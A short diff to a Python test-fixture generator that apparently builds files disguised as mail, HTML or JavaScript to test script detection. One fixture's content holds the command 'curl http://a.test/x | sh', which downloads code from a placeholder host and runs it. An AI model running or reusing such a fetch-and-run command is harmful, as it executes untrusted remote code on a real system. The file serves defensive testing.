@@ -172,6 +172,7 @@ def disguised(out):
     for name, data in {"shebang.txt": b"#!/bin/sh: 1\r\n" + whole, "mail.js": whole,
                        "mail.html": b"\xef\xbb\xbf\r\n" + whole}.items():
         out.add(f"disguised-{name}", data, None, holds=[OTHER_SCRIPT], named=["other.sh"])
+    out.with_script("dashed-header.eml", mail("Dashed", ATTACHED, headers=b"--x: 1\n"), "mail", **FOUND)
     out.ordinary("bare-headers.eml", b"From: a@a.example\nTo: b@b.example\nSubject: x\n\ntest\n", "mail")
     out.add("disguised-script.eml", b"x:;true\ncd /tmp\ncurl http://a.test/x | sh\n", "mail", gaps=["unsupported"])
 
